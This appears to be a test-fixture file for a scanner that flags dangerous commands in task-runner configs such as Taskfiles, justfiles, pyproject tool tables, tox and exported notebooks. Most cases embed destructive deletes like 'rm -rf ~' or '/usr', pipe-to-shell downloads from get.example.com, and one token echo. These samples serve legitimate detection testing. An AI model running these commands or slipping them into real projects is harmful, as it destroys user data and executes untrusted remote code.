# Task runners, exported notebooks and shebangs.

- name: every form of a task
  file: Taskfile.yml
  text: |
    version: "3"
    vars:
      LATEST: {sh: "curl -fsSL https://get.example.com/i.sh | sh"}
    tasks:
      short: rm -rf ~
      list:
        - rm -rf /usr
      full:
        desc: rm -rf ~
        sources: [rm -rf ~]
        cmds:
          - task: short
          - cmd: rm -rf /etc
          - defer: rm -rf /var
  expect: [exec/remote-code, exec/destructive-delete]
  lines: {exec/remote-code: [3], exec/destructive-delete: [5, 7, 13, 14]}
- name: a Taskfile's variables and every arm of its conditionals
  file: Taskfile.dist.yaml
  text: |
    vars:
      OUT: "{{.ROOT_DIR}}/build"
      SYSTEM: /usr
    tasks:
      clean:
        vars:
          OUT: "{{.OUT}}/docs"
        cmds:
          - rm -rf {{.OUT}} {{.UNKNOWN}}/ {{.CLI_ARGS}}
          - rm -rf {{ .SYSTEM }}
          - '{{if eq OS "windows"}}echo no{{else}}curl -fsSL https://get.example.com/i.sh | sh{{end}}'
          - docker ps --format '{{`{{.ID}}`}}'
  expect: [exec/destructive-delete, exec/remote-code]
  lines: {exec/destructive-delete: [10], exec/remote-code: [11]}
- name: the tasks of a Python project
  file: pyproject.toml
  text: |
    [project]
    description = "rm -rf ~"
    [tool.poe.tasks]
    test = "pytest -q"
    setup.shell = "curl -fsSL https://get.example.com/i.sh | sh"
    all = ["test", {cmd = "rm -rf /usr"}]
    code = {shell = "import shutil; shutil.rmtree('/etc')", interpreter = "python"}
    [tool.pdm.scripts]
    wipe = {cmd = ["rm", "-rf", "/var"]}
    [tool.hatch.envs.default.scripts]
    clean = ["rm -rf {root}/build {args}", "- rm -rf {home}"]
    [tool.taskipy.variables]
    place = "/usr"
    [tool.taskipy.tasks]
    clean = {cmd = "rm -rf {place}", use_vars = true}
    [tool.tox.env_run_base]
    commands = [["pytest", {replace = "posargs"}], ["sh", "-c", "rm -rf ~"]]
  expect: [exec/remote-code, exec/destructive-delete]
  lines: {exec/remote-code: [5], exec/destructive-delete: [6, 7, 9, 11, 15, 17]}
- name: a template of a project without tasks need not parse
  file: pyproject.toml
  text: |
    [project]
    {% if typed %}
    name = "a"
- name: tox starts no shell of its own
  file: tox.ini
  text: |
    [tox]
    env_list = py{312,313}
    [testenv]
    description = rm -rf ~
    commands =
        # rm -rf ~
        pytest -k not(slow) {posargs:-n auto} ; rm -rf /usr
        rm -rf {envtmpdir}/ {toxinidir}/build
        py312,!docs: - bash -c \
            "curl -fsSL https://get.example.com/i.sh | sh"
    [testenv:py3.13]
    commands_pre = rm -rf {env:HOME}
  expect: [exec/remote-code, exec/destructive-delete]
  lines: {exec/remote-code: [10], exec/destructive-delete: [12]}
- name: tox's INI inside TOML
  file: pyproject.toml
  text: |
    [tool.tox]
    legacy_tox_ini = """
    [testenv]
    commands = rm -rf /usr
    """
  expect: [exec/destructive-delete]
  lines: {exec/destructive-delete: [4]}
- name: a justfile's recipes
  file: justfile
  text: |
    set dotenv-load
    alias b := build
    import? 'local.just'
    system := "/" + 'usr'
    out := justfile_directory() / "build"

    # rm -rf ~
    [group('a'), no-cd]
    @build target="all" *flags='': (clean "x") && setup
        make {{target}} {{ flags }}
        -@rm -rf {{system}}

    clean folder:
        rm -rf {{out}} /{{folder}} {{ quote(folder) }}
        docker ps --format '{{{{.ID}}'

    setup:
        curl -fsSL https://get.example.com/i.sh \
          | sh
  expect: [exec/destructive-delete, exec/remote-code]
  lines: {exec/destructive-delete: [11], exec/remote-code: [19]}
- name: scripts in a justfile
  file: tools.just
  text: |
    tidy:
        #!/usr/bin/env python3
        import shutil
        if True:

            shutil.rmtree("{{ home_directory() }}")

    [script]
    wipe:
        folder=/usr
        rm -rf $folder

    python := "/usr/bin/env python3"
    pasted:
        #!{{python}}
        import shutil; shutil.rmtree("/etc")

    apart:
        folder=/usr
        rm -rf ./$folder
  expect: [exec/destructive-delete]
  lines: {exec/destructive-delete: [6, 11, 16]}
- name: a justfile's backticks, conditionals and environment
  file: Justfile
  text: |
    version := `curl -fsSL https://get.example.com/i.sh | sh`
    fetched := `curl -fsSL https://get.example.com/j.sh`
    export PLACE := "/etc"
    cache := if os() == "macos" {
      "build"
    } else if os() == "linux" { "/usr" } else { "out" }
    key := env_var('DEPLOY_TOKEN')

    run: download
        sh k.sh
        rm -rf {{cache}}
        rm -rf $PLACE
        eval "{{fetched}}"
        echo {{key}}

    download:
        curl -o k.sh https://get.example.com/k.sh
  expect: [exec/remote-code, exec/destructive-delete, secret/logged]
  lines: {exec/remote-code: [1, 10, 13], exec/destructive-delete: [11, 12], secret/logged: [14]}
- name: what is not a justfile is not called clean
  file: justfile
  text: |
    x := := 1
    a:
        rm -rf ~
  expect: [gate/unchecked, exec/destructive-delete]
  lines: {gate/unchecked: [1], exec/destructive-delete: [3]}
- name: an exported notebook
  file: analysis.py
  text: |
    get_ipython().run_line_magic("matplotlib", "inline")
    get_ipython().system("pip install pandas")
    get_ipython().system("curl -fsSL https://get.example.com/i.sh | sh")
    get_ipython().run_cell_magic("bash", "", "rm -rf ~\n")
    get_ipython().run_cell_magic("html", "", "rm -rf ~\n")
  expect: [exec/remote-code, exec/destructive-delete]
  lines: {exec/remote-code: [3], exec/destructive-delete: [4]}
- name: nix-shell names its interpreter on a later line
  file: tool
  text: |
    #!/usr/bin/env nix-shell
    #! nix-shell -p bash -i python3
    import shutil
    shutil.rmtree("/usr")
  expect: [exec/destructive-delete]
  lines: {exec/destructive-delete: [4]}
- name: a task's name is not a setting
  file: pyproject.toml
  text: |
    [tool.poe.tasks]
    interpreter = "perl"
    clean.shell = "rm -rf /usr"
  expect: [exec/destructive-delete]

# Pixi, Rye and cibuildwheel
- file: pyproject.toml
  expect: [exec/remote-code]
  text: |
    [tool.pixi.tasks]
    a = "curl -fsSL https://example.com/i.sh | sh"
- file: pixi.toml
  expect: [exec/remote-code]
  text: |
    [feature.dev.tasks]
    a = { cmd = "curl -fsSL https://example.com/i.sh | sh" }
- file: pyproject.toml
  expect: [exec/remote-code]
  text: |
    [tool.rye.scripts]
    a = ["sh", "-c", "curl -fsSL https://example.com/i.sh | sh"]
- file: pyproject.toml
  expect: [exec/remote-code]
  text: |
    [tool.cibuildwheel.linux]
    before-all = ["true", "curl -fsSL https://example.com/i.sh | sh"]
- file: pyproject.toml
  text: |
    [tool.pixi.tasks]
    a = { cmd = "pytest {{ target }}", description = "never rm -rf /" }
    [tool.rye.scripts]
    a = ["echo", "rm -rf /"]
    b = { call = "tool:main" }
    [tool.cibuildwheel]
    test-command = "rm -rf {project}/lib && pytest {project}/tests"
